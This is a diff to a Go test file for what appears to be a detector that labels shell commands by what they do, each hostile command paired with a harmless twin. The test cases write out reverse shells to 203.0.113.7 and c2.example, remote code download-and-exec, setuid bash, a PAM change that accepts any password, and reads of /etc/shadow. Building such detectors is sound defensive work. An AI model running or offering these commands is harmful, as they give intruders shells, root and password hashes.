@@ -62,6 +62,15 @@ var cases = []struct{ does, fires, twin string }{
 	{"opens a remote shell", `gawk 'BEGIN{s="/inet/tcp/0/203.0.113.7/1";while(1){s |& getline c;while((c |& getline)>0)print |& s}}'`, `awk '/inet/{print $2}'`},
 	{"opens a remote shell", `busybox telnetd -l /bin/sh -p 99`, `busybox telnetd -l /bin/login`},
 	{"opens a remote shell", `ncat -lk 99 --exec=/bin/bash`, `ncat -lk 99 --exec=/bin/cat`},
+	{"opens a remote shell", `socat tcp:203.0.113.7:1 exec:'bash -li',pty`, `socat tcp-listen:9200,fork exec:/usr/local/bin/check.sh`},
+	{"opens a remote shell", `cat f | sh 2>&1 | nc 203.0.113.7 1 > f`, `sh report.sh | nc metrics.example 2003`},
+	{"opens a remote shell", `php -r '$s=fsockopen("203.0.113.7",1);system("bash <&3 >&3");'`, `python3 run.py --socket /run/a.sock --shell /bin/bash`},
+	{"opens a remote shell", `zsh -c 'ztcp 203.0.113.7 1 && zsh >&$REPLY <&$REPLY'`, `sh -c 'systemctl start ssh.socket && /bin/bash /opt/a.sh'`},
+	{"opens a remote shell", `sh -i < /dev/udp/203.0.113.7/1 1>&0`, `sh wait.sh /dev/tcp/db.example/5432`},
+	{"runs code from a bare address or plain HTTP", `python3 -c "exec(urlopen('http://203.0.113.7/a').read())"`, `curl -s http://localhost:8500/env | sh`},
+	{"makes a shell or an interpreter setuid", `cp /bin/bash /opt/b; chmod +s /opt/b`, `cp /bin/ping /opt/b; chmod +s /opt/b`},
+	{"makes PAM accept any password", `sed -i s/pam_deny.so/pam_permit.so/ /etc/pam.d/common-auth`, `sed -i s/pam_permit.so/pam_deny.so/ /etc/pam.d/other`},
+	{"reads the password hashes", `tail /etc/shadow`, `cp /etc/shadow /etc/shadow.bak`},
 	{"gives a shell a terminal that it came without", `python3 -c 'import pty; pty.spawn("/bin/bash")'`, `python3 -c 'import pty; pty.spawn("top")'`},
 	{"gives a shell a terminal that it came without", `script -qc /bin/bash /dev/null`, `script -qc "make test" /dev/null`},
 	{"runs encoded text", `{echo,aWQ7IHVuYW1lIC1h}|{base64,-d}|{bash,-i}`, `{echo,hello}|{bash,-i}`},
@@ -179,6 +188,11 @@ func TestEncodedAndPlantedCommandsGiveUpTheirAddresses(t *testing.T) {
 	assert.Equal(t, source, Decoded(packedPython(source)))
 	assert.Equal(t, []string{"203.0.113.7"}, Read(packedPython(source)).Remotes)
 	assert.Equal(t, []string{"c2.example"}, Read(`echo '@hourly nc -e /bin/sh c2.example 1' | crontab -`).Remotes)
+}
+
+func TestAProgramWhoseQuotesSudoDropped(t *testing.T) {
+	assert.Contains(t, does(`/usr/bin/python3 -c import socket,os;s=socket.socket();os.dup2(s.fileno(),0)`), "opens a remote shell")
+	assert.Empty(t, does(`/usr/bin/python3 /opt/a.py --eval --decode base64_decode`))
 }
 
 func TestOrdinaryPathsAreNoPlace(t *testing.T) {
